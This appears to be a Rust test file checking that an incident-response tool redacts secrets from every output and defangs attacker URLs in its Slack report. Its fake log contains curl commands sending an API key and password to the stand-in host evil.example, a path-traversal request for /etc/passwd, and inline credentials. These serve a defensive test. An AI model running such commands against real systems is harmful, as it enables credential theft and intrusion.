//! Secrets in command lines, alert titles, URL paths and feedback reach no output but the original evidence.

use serde_json::json;
use stair_fake_model::FakeModel;
use stair_server::Role;

use crate::support::*;
use crate::team::support::*;

const MARKER: &str = "Xq7";

fn build_log() -> String {
    let commands = [
        "/usr/bin/mysql -u root -pXq7mysql shop",
        "/usr/bin/curl -H 'X-Api-Key: Xq7header' http://evil.example/x",
        "/usr/sbin/usermod -p $6$salt$Xq7hashhashhash deploy",
        r#"/usr/bin/curl -d {"password":"Xq7json"} http://evil.example/"#,
        "/usr/bin/docker login -u ci -p Xq7docker registry.example",
        "/usr/bin/aws configure set aws_secret_access_key Xq7aws",
        "/usr/bin/smbclient //files/share -U bob%Xq7smb",
    ];
    let sudo_lines = commands.map(|command| {
        format!("2025-03-04T02:45:07+00:00 web-1 sudo:   deploy : TTY=pts/0 ; PWD=/ ; USER=root ; COMMAND={command}\n")
    });
    let target = "/app;jsessionid=Xq7session?q=../../../../etc/passwd&token=Xq7query";
    let request =
        format!(r#"{ATTACKER} - - [04/Mar/2025:02:46:00 +0000] "GET {target} HTTP/1.1" 200 512 "-" "curl/8""#);
    let alert = json!({
        "Time": "2025-03-04T02:47:00Z", "Host": "web-1", "Severity": "critical", "Source IP": ATTACKER,
        "Alert": "Malware ran: mysql -u root --password=Xq7title",
    });
    format!("{}{}{request}\n{alert}\n", build_brute_force_log(), sudo_lines.concat())
}

#[test]
fn no_output_holds_a_secret_and_the_slack_report_is_defanged() {
    let model = FakeModel::start(|request| request.generate_random_response(1).into());
    let directory = TestWorkspace::with_config("");
    directory.open_incident(&build_log());
    let team =
        SlackFixture::start_in(directory, Transport::Socket, &format!("{ROLE_SETTINGS}\n{}", model.format_config("")));
    let directory = &team.server.directory;
    team.server.wait_for_proposal(stair_api::IncidentId(1));
    team.wait_for_thread_parent(stair_api::IncidentId(1), "INC-1");
    let mut outputs = vec![directory.run_ok(&["feedback", "1", "I rotated it: DB_PASSWORD=Xq7feedback"])];
    outputs.push(directory.run_ok(&["close", "1"]));
    let slack_report = team.wait_for_report();
    assert!(slack_report.contains("hxxp") && !slack_report.contains("evil.example"), "{slack_report}");

    let sha256 = directory.run_json(&["evidence", "1"])[0]["sha256"].as_str().unwrap().to_owned();
    let commands: [&[&str]; 11] = [
        &["show", "1", "--all"],
        &["show", "1", "--json"],
        &["list"],
        &["timeline", "1"],
        &["evidence", "1", &sha256],
        &["report", "1"],
        &["report", "1", "--html"],
        &["export", "1", "csv"],
        &["export", "1", "stix"],
        &["experience", "export"],
        &["evidence", "1", &sha256, "--json"],
    ];
    outputs.extend(commands.map(|arguments| directory.run_ok(arguments)));
    let response = team.server.send_get("/v1/incidents/INC-1", &team.server.create_token("reader", Role::Responder));
    outputs.push(response.error_for_status().unwrap().text().unwrap());
    outputs.extend([
        slack_report,
        directory.read_file("incidents/INC-1.md"),
        team.server.read_log(),
        json!(team.slack.list_accepted_payloads()).to_string(),
    ]);
    assert!(!model.list_requests().is_empty());
    outputs.extend(model.list_requests().iter().map(|request| request.body.to_string()));
    for output in outputs {
        assert!(!output.contains(MARKER), "{output}");
    }
    assert_eq!(directory.run_ok(&["evidence", "1", &sha256, "--original"]), build_log());
}
